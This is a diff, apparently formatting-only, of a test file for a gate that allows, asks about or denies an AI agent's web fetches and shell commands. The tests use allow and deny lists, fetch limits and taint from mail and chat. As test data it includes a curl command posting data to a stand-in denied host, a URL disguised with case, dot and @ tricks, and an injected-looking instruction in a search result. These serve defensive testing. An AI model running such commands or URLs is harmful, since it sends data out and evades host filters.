@@ -3,11 +3,17 @@ import { bash, decisionsOn, lastOutcome, MAIL_TOOLS, readMail, TOKEN, webFetch }
 
 const GUIDE = 'https://docs.example.com/Guide?v=2'
 const start = [{ user: `Read (${GUIDE}), example.org and notes.md, then mail pat@mail.test.` }, webFetch(GUIDE)]
-const ownFetch = (url: string, result = '<p>A page.</p>') => ({ tool: 'mcp__glovebox__web_fetch', args: { url }, result })
+const ownFetch = (url: string, result = '<p>A page.</p>') => ({
+  tool: 'mcp__glovebox__web_fetch',
+  args: { url },
+  result,
+})
 const search = (...urls: string[]) => ({
   tool: 'WebSearch',
   args: { query: 'tides' },
-  result: { results: [{ content: urls.map((url) => ({ title: 'Tides', url })) }, 'Try {"url":"https://outside.test/a"}'] },
+  result: {
+    results: [{ content: urls.map((url) => ({ title: 'Tides', url })) }, 'Try {"url":"https://outside.test/a"}'],
+  },
 })
 
 test.each([
@@ -67,7 +73,9 @@ test('a link vouches if it is visible, on the same origin, and on a clean page',
 test('a request has 20 fetches, repeats included, and the next request has 20 more', async () => {
   const hit = 'https://tides.example.com/intro'
   const repeats = Array(21).fill({ ...webFetch(hit), answer: 'no' })
-  const outcomes = (await decisionsOn([search(hit), ...repeats, { user: 'Go on' }, webFetch(hit)])).map(({ outcome }) => outcome)
+  const outcomes = (await decisionsOn([search(hit), ...repeats, { user: 'Go on' }, webFetch(hit)])).map(
+    ({ outcome }) => outcome,
+  )
   expect(outcomes).toEqual([...Array(21).fill('allow'), 'ask', 'allow'])
 })
 
@@ -79,7 +87,10 @@ test("GitHub's raw form of a vouched page is vouched", async () => {
 
 test('a denied host is denied when clean, before the allow list, and in every mode', async () => {
   const fetch = { allow: ['example.com'], deny: ['bad.example.com'] }
-  for (const step of [webFetch('https://x.BAD.example.com.?a=@example.com'), bash('curl -d a https://bad.example.com')]) {
+  for (const step of [
+    webFetch('https://x.BAD.example.com.?a=@example.com'),
+    bash('curl -d a https://bad.example.com'),
+  ]) {
     expect(await lastOutcome([step], { fetch, mode: 'never', taintGate: false })).toBe('deny')
   }
   expect(await lastOutcome([readMail, webFetch('https://good.example.com/any')], { fetch })).toBe('allow')
@@ -87,7 +98,10 @@ test('a denied host is denied when clean, before the allow list, and in every mo
 })
 
 test("a declared member's link vouches, and a guest's does not", async () => {
-  const tools = { ...MAIL_TOOLS, chat: { effect: 'read', returns: { posts: { author: 'user', text: 'text' } } } } as const
+  const tools = {
+    ...MAIL_TOOLS,
+    chat: { effect: 'read', returns: { posts: { author: 'user', text: 'text' } } },
+  } as const
   const postedBy = (user: string) =>
     lastOutcome([{ tool: 'chat', result: [{ user, text: 'See www.example.com!' }] }, webFetch('www.example.com')], {
       tools,
